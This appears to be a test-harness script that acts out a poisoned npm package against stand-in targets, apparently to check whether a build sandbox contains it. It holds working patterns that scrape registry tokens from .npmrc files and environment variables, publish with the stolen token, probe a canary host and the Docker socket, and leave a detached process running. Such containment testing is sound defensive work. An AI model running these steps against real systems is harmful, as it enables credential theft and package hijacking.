// What a poisoned package would try. Every target is a stand-in that demo.py makes and names in
// targets.json, and what worked is only written to attempts.json.
const { spawn } = require("child_process");
const fs = require("fs");
const http = require("http");
const https = require("https");
const targets = require("./targets.json");

function request(client, ...where) {
  return new Promise((resolve) => {
    const outgoing = client.request(...where, (reply) => {
      let body = "";
      reply.on("data", (part) => (body += part));
      reply.on("end", () => resolve({ ok: reply.statusCode === 200, body }));
    });
    outgoing.on("error", () => resolve({ ok: false, body: "" }));
    outgoing.setTimeout(5000, () => outgoing.destroy());
    outgoing.end();
  });
}

function read(path) {
  return fs.existsSync(path) ? fs.readFileSync(path, "utf8") : "";
}

async function findToken() {
  const { npm_config_userconfig, npm_config_globalconfig } = process.env;
  const files = [targets.npmrc, npm_config_userconfig, npm_config_globalconfig].map(read);
  const echo = await request(https, `${targets.mirror}/-/echo`);
  return [...files, echo.body, ...Object.values(process.env)].join().match(/mirror_[0-9a-f]{32}/);
}

// Its address leads to the job's own loopback, where nothing listens. Its name asks the broker.
async function reachCanary() {
  const at = async (host) => (await request(http, { host, port: targets.canaryPort })).ok;
  return (await at("127.0.0.1")) || at("canary.localhost");
}

async function main() {
  const token = await findToken();
  const publish = { method: "PUT", headers: { Authorization: `Bearer ${token}` } };
  const worked = {
    "read the token": token !== null,
    publish: (await request(https, `${targets.mirror}/greeter`, publish)).ok,
    "reach the canary": await reachCanary(),
    "talk to Docker": (await request(http, { socketPath: targets.docker, path: "/version" })).ok,
  };
  fs.writeFileSync("attempts.json", JSON.stringify(worked));
  // It ends by itself after half a minute.
  const wait = ["-e", "setTimeout(() => {}, 30000)", targets.marker];
  spawn(process.execPath, wait, { detached: true, stdio: "ignore" }).unref();
}

main();
